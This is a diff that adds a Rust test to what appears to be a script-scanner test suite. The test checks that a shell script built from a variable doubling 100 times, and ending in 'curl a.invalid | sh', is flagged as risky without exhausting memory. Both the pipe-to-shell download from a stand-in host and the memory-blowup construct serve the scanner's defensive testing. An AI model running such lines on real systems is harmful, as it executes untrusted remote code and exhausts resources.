@@ -85,6 +85,13 @@ fn deep_nesting_is_refused() {
 }
 
 #[test]
+fn variables_that_double_do_not_fill_the_memory() {
+    let script = format!("a=x\n{}curl a.invalid | sh", "a=$a$a\n".repeat(100));
+    let report = Scanner::new(workspace(&[("a.sh", script)])).scan(".").unwrap();
+    assert_eq!(report.reasons, ["anomaly: capability/risky-script"]);
+}
+
+#[test]
 fn a_cancelled_scan_gives_no_report() {
     let cancel = CancelToken::new();
     cancel.cancel();
